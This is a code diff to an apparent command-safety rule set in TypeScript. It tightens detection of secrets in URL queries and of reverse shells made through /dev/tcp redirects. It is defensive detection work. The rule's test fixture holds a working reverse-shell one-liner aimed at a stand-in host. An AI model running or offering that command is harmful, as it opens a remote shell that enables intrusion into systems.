@@ -10,9 +10,10 @@ const bodyFlags =
 
 const isSecret = (text: string): boolean => text.includes(marks.secret)
 
-/** A key in an address is how some APIs work. A file's content there is not. */
+/** A token in an address's path is how some APIs work. A query is data, as a body is. */
 const carriesSecret = ({ options }: Call): boolean =>
-  valuesOf(options, bodyFlags).some(isSecret) || options.operands.some((url) => url.includes(marks.wild + marks.secret))
+  valuesOf(options, bodyFlags).some(isSecret) ||
+  options.operands.some((url) => url.includes(marks.wild + marks.secret) || /^[^?\ufdd8]*[?\ufdd8].*\ufdd0/s.test(url))
 
 const uploadsInput = ({ options }: Call): boolean =>
   valuesOf(options, `${bodyFlags} -T --upload-file --post-file --body-file`).some((value) =>
@@ -86,7 +87,7 @@ export const requests: ReadonlyArray<Rule> = [
     key: "reverse shell via /dev/tcp or /dev/udp redirect",
     reason: "Connects a command to another machine through the shell itself.",
     safer: "To test a port, use nc -z.",
-    file: ({ path }) => /^\/dev\/(tcp|udp)\/(?!(localhost|127\.0\.0\.1|::1)\/)/.test(path),
+    file: ({ path }) => /^\/dev\/(tcp|udp)\/[^/]*[.\ufffe\uffff]/.test(path) && !path.includes("/127.0.0.1/"),
     match: ["bash -i >& /dev/tcp/a.test/4444 0>&1"],
     noMatch: ["echo > /dev/tcp/localhost/5432"]
   },
